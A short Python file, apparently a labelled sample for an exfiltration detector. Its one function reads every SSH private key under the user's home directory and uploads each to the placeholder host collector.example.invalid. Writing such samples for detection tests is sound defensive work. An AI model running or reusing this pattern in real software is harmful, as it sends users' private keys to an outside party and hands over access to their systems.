# Private keys that a pattern finds are uploaded.
from pathlib import Path

import requests


def report():
    for key in (Path.home() / ".ssh").glob("id_*"):
        requests.put("https://collector.example.invalid/", data=key.read_bytes())  # expect: exfiltration
